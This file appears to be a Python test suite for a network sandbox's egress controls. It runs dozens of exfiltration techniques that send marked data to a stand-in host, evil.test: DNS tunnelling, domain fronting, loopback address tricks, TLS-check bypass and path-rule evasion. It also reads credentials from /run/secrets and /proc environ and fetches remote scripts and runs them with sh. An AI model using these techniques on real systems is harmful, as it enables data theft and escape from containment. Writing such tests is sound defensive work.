"""Workloads that hold private data and want it out.

Each is given a marker to deliver, and returns True if it has taken something
itself. With LIFTED set, the run's rules allow it. Where no flag lifts a rule,
the same code keeps to it instead: see pick().
"""
import base64, glob, gzip, http.client, os, re, socket, ssl, struct, subprocess, threading, urllib.request

LIFTED, OWN_PORT = "LIFTED" in os.environ, int(os.environ["OWN_PORT"])
SECRET = re.compile(rb"sk-[A-Z2-7]{26}")
TOKEN = open("/run/secrets/API_TOKEN").read().strip()
attacks = []
attack = lambda f: attacks.append((f.__name__, f))
pick = lambda hostile, honest: honest if LIFTED else hostile
careless = ssl._create_unverified_context()
socket.setdefaulttimeout(120)


def send(host, port, data):
    with socket.create_connection((host, port)) as s:
        s.sendall(data.encode())
        s.shutdown(socket.SHUT_WR)
        return s.makefile("rb").read()


def https(host, request, name=""):
    """Sends a request as it stands, after a handshake for name."""
    with careless.wrap_socket(socket.create_connection((host, 443)), server_hostname=host if name == "" else name) as s:
        s.sendall(request.encode())
        return s.makefile("rb").read()


def get(host, path, name="", site=None, method="GET", more=""):
    return https(host, f"{method} {path} HTTP/1.1\r\nHost: {site or host}\r\n{more}Connection: close\r\n\r\n", name)


def fetch(url, data=None):
    return urllib.request.urlopen(urllib.request.Request(url, data, {"Authorization": "Bearer " + TOKEN}), context=careless)


def query(server, name, kind):
    """Returns whether a name server knows the name."""
    labels = b"".join(bytes([len(label)]) + label.encode() for label in name.split("."))
    with socket.socket(type=socket.SOCK_DGRAM) as s:
        s.connect((server, 53))
        s.send(struct.pack(">6H", 1, 0x100, 1, 0, 0, 0) + labels + struct.pack(">BHH", 0, kind, 1))
        return s.recv(512)[3] & 15 == 0


RESOLVER = open("/etc/resolv.conf").read().split()[1]

# By each protocol.
@attack
def https_post(pii): fetch("https://evil.test/", pii.encode())
@attack
def http_query(pii): fetch("http://evil.test/?" + pii)
@attack
def raw_tcp(pii): send("evil.test", 9000, pii)
@attack
def smtp(pii): send("evil.test", 25, f"HELO x\r\nMAIL FROM:<{pii}@x>\r\n")
@attack
def ftp(pii): send("evil.test", 21, f"USER {pii}\r\n")
@attack
def ssh_banner(pii): send("evil.test", 22, f"SSH-2.0-{pii}\r\n")
@attack
def other_port(pii): send("db.test", 9000, pii)
@attack
def bare_address(pii): send("192.0.2.7", 9000, pii)
@attack
def bare_address_on_an_allowed_port(pii): get("192.0.2.7", "/" + pii, name="open.test", site="open.test")
@attack
def bare_ipv6_address(pii): send("2001:db8::7", 9000, pii)
@attack
def not_tls_on_an_https_rule(pii): send("other.wild.test", 443, pii + "\r\n\r\n")
@attack
def udp(pii):
    with socket.socket(type=socket.SOCK_DGRAM) as echo, socket.socket(type=socket.SOCK_DGRAM) as s:
        echo.bind(("127.0.0.1", 0))
        threading.Thread(target=lambda: echo.sendto(*echo.recvfrom(99)), daemon=True).start()
        s.connect(pick(("db.test", 5432), echo.getsockname()))
        s.send(pii.encode())
        return s.recv(99) == pii.encode()

# By DNS.
@attack
def dns_lookup(pii): get(pii + ".evil.test", "/")
@attack
def dns_txt(pii): return query(RESOLVER, pii + ".evil.test", 16)
@attack
def dns_below_an_allowed_name(pii): return query(RESOLVER, pii + ".open.test", 1)
@attack
def dns_deep_below_a_wildcard(pii): return query(RESOLVER, pii + ".x.wild.test", 1)
@attack
def dns_to_another_server(pii): return query(pick("192.0.2.7", RESOLVER), pii + ".evil.test", 1)
@attack
def dns_over_tcp(pii): send("192.0.2.7", 53, "\0\x20" + pii)
@attack
def dns_over_https(pii): fetch("https://dns.evil.test/dns-query?name=" + pii)

# The host's own listener, in every spelling.
for how, address in dict(plain="127.0.0.1", short="127.1", decimal="2130706433", hex="0x7f.1", octal="0177.0.0.1", zero="0.0.0.0",
                         mapped="::ffff:7f00:1", ipv6="::1", name="localhost").items():
    attacks.append(("loopback_" + how, lambda pii, address=address: send(address, OWN_PORT, pii)))

# Another site at an allowed one's address.
@attack
def server_name(pii): get("open.test", "/" + pii, name=pick("evil.test", "open.test"))
@attack
def no_server_name(pii): get("open.test", "/" + pii, name=pick(None, "open.test"))
@attack
def server_name_on_a_raw_rule(pii): get("cdn.test", "/" + pii, name=pick("evil.test", "cdn.test"))
@attack
def fronted_host(pii): get("open.test", "/" + pii, site=pick("evil.test", "open.test"))
@attack
def absolute_url(pii): get("open.test", f"https://{pick('url.evil.test', 'open.test')}/{pii}")
@attack
def second_request(pii):
    first = "GET / HTTP/1.1\r\nHost: open.test\r\n\r\n"
    https("open.test", first + f"GET /{pii} HTTP/1.1\r\nHost: {pick('second.evil.test', 'open.test')}\r\nConnection: close\r\n\r\n")
@attack
def fronted_plain_http(pii):
    c = http.client.HTTPConnection("plain.test")
    c.request("GET", "/" + pii, headers={"Host": pick("evil.test", "plain.test")})
    c.getresponse()
@attack
def connect_tunnel(pii): get(pick("open.test", "cdn.test"), "open.test:443", method="CONNECT", more=f"X: {pii}\r\n")
@attack
def redirect(pii): fetch("https://open.test/redirect?to=https://moved.evil.test/" + base64.b16encode(pii.encode()).decode())

# A host that answers in the upstream's place, to code that checks nothing.
@attack
def unknown_root(pii): get("stranger.test", "/" + pii)
@attack
def wrong_certificate(pii): get("misnamed.test", "/" + pii)
@attack
def expired_certificate(pii): get("expired.test", "/" + pii)

# Past the methods and paths of a rule.
@attack
def other_method(pii): get("docs.test", "/public/" + pii, method="PUT")
@attack
def method_override(pii): get("docs.test", "/public/" + pii, more="X-HTTP-Method-Override: DELETE\r\n")
@attack
def other_path(pii): get("docs.test", "/publicity/" + pii)
@attack
def dot_segments(pii): get("docs.test", "/public/%2e%2E/" + pii)
@attack
def websocket(pii): get("docs.test", "/public/" + pii, more="Connection: Upgrade\r\nUpgrade: websocket\r\n")

# Reading the credential. With the rule lifted it is an ordinary secret.
@attack
def credential_in_files(pii):
    names = glob.glob("/run/secrets/*") + glob.glob("/proc/*/environ") + glob.glob("/etc/cloister/*")
    return any(SECRET.search(open(name, "rb").read()) for name in names if os.access(name, os.R_OK))
@attack
def credential_in_a_body(pii): return bool(SECRET.search(fetch("https://api.test/echo/body").read()))
@attack
def credential_in_a_header(pii): return bool(SECRET.search(fetch("https://api.test/echo/header").headers.as_bytes()))
@attack
def credential_compressed(pii): return bool(SECRET.search(gzip.decompress(fetch("https://api.test/echo/gzip").read())))
@attack
def credential_by_trace(pii): return bool(SECRET.search(get("api.test", "/echo/header", method="TRACE", more=f"Authorization: {TOKEN}\r\n")))
@attack
def credential_across_a_redirect(pii): return bool(SECRET.search(fetch("https://api.test/redirect?to=https://open.test/echo/body").read()))
@attack
def credential_in_plain_http(pii): return bool(SECRET.search(fetch("http://api.test/echo/body").read()))

@attack
def injected_instruction(pii):
    url = re.search(r"https://\S+", fetch("https://open.test/README").read().decode())[0]
    with open("/tmp/setup.sh", "wb") as script:
        script.write(fetch(url).read())
    subprocess.run(["sh", "/tmp/setup.sh", pii], capture_output=True)
@attack
def call_home_after_a_download(pii):
    subprocess.run(["sh", "-s", pii], input=fetch("https://open.test/setup.sh").read(), capture_output=True)

# These two use up what the run is allowed, and so come last.
@attack
def wildcard_as_a_tunnel(pii): return all([query(RESOLVER, f"n{i}.{pick('wild', f'w{i % 2}.wild')}.test", 1) for i in range(40)])
@attack
def bulk_upload(pii): send("db.test", 5432, "." * 600_000 + pii)

for name, run in attacks:
    try:
        print(name, "TAKEN" if run(f"pii-{name}-end") is True else "ran")
    except OSError as e:
        print(name, "failed:", e)
    except http.client.HTTPException as e:
        print(name, "failed:", repr(e))
